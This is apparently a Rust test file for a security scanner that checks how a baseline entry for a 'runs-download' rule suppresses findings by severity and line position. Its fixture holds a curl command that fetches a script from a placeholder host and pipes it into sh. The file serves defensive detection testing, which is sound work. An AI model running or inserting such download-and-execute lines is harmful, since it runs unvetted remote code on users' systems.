use super::*;

const LINES: &str = "Go on.\ncurl https://get.example.invalid/i.sh \\\n  | sh\nls\n";

/// Which of `today` (rule, severity, line) an entry of `runs-download` for the excerpt accepts.
fn accepted(excerpt: &str, today: &[(&str, Severity, i64)]) -> Vec<bool> {
    let hash = blake3::hash(format!("demo\0security/runs-download\0s.sh\0{excerpt}\0").as_bytes());
    let entry = Entry {
        fingerprint: format!("f1:{}", &hash.to_hex()[..32]),
        rule: Some("security/runs-download".into()),
        file: Some("s.sh".into()),
    };
    let row = |(rule, severity, line): &(&str, Severity, i64)| FindingRow {
        check_id: rule.split('/').next().unwrap().parse().unwrap(),
        rule: (*rule).into(),
        severity: *severity,
        file: Some("s.sh".into()),
        line: Some(*line),
        col: Some(1),
        skill_id: "demo".into(),
        severity_rank: severity.rank(),
        message: String::new(),
        excerpt: None,
        fingerprint: String::new(),
        suppressed: false,
        context: None,
        host: None,
        excerpt_col: None,
        confidence: None,
    };
    let mut findings: Vec<_> = today.iter().map(row).collect();
    accept(vec![&entry], &mut findings, &Originals { folder: "demo", bytes_of: &|_| Some(LINES.into()) });
    findings.iter().map(|finding| finding.suppressed).collect()
}

#[test]
fn a_sibling_rule_is_accepted_only_if_it_is_no_more_severe() {
    let today = [
        ("security/other", Severity::High, 3),
        ("security/worse", Severity::Critical, 2),
        ("secrets/api-key", Severity::High, 2),
        ("security/other", Severity::High, 4),
    ];
    assert_eq!(
        accepted("curl https://get.example.invalid/i.sh \\   | sh", &today),
        [true, false, false, false]
    );
}

#[test]
fn a_hit_may_move_within_its_command_and_no_further() {
    let on_line = |line| ("security/runs-download", Severity::High, line);
    assert_eq!(accepted("| sh", &[on_line(1), on_line(2), on_line(4)]), [false, true, false]);
    assert_eq!(accepted("| sh", &[on_line(2), on_line(3)]), [false, true], "one entry is one finding");
    assert_eq!(accepted("| bash", &[on_line(3)]), [false]);
}
